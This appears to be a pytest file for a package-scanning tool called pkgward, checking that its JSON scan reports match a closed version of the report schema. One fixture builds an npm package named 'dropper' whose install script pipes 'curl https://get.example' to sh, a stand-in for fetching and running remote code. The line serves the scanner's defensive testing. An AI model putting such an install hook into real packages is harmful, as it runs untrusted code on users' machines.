"""schemas/report.schema.json describes the reports that the program really writes."""

import json

import jsonschema

from bench import txtar

SCHEMA = json.loads((txtar.CORPUS.parent / "schemas/report.schema.json").read_text())


def closed(schema):
    """The published schema leaves room for later fields. This copy refuses any that it does not describe."""
    if isinstance(schema, list):
        return [closed(item) for item in schema]
    if not isinstance(schema, dict):
        return schema
    copy = {key: closed(value) for key, value in schema.items()}
    return {"additionalProperties": False, **copy} if schema.get("type") == "object" else copy


def test_the_reports_of_the_corpus_a_lock_file_and_an_error_fit(pkgward, pack, tmp_path):
    archives = txtar.pack(txtar.read_folder(txtar.CORPUS), tmp_path)
    dropper = pack.npm(scripts={"install": "curl https://get.example | sh"})
    locked = {"version": "1.0.0", "resolved": f"file:archives/{dropper.name}"}
    lock = {"lockfileVersion": 3, "packages": {"": {"dependencies": {"demo": "*"}}, "node_modules/demo": locked}}
    (tmp_path / "package-lock.json").write_text(json.dumps(lock))
    report = json.loads(pkgward("scan", "--format=json", "package-lock.json", "absent.tgz", *archives, status=2).stdout)

    jsonschema.Draft202012Validator.check_schema(SCHEMA)
    jsonschema.Draft202012Validator(closed(SCHEMA)).validate(report)
    packages = report["packages"]
    assert {package["verdict"] for package in packages} == {"allow", "sandbox", "review", "block", "error"}
    assert {"origin", "approve", "error", "layers"} <= {field for package in packages for field in package}


def test_a_damaged_report_does_not_fit(pkgward, pack):
    report = json.loads(pkgward("scan", "--format=json", pack.npm(), status=0).stdout)
    report["packages"][0]["verdict"] = "fine"
    assert not jsonschema.Draft202012Validator(SCHEMA).is_valid(report)
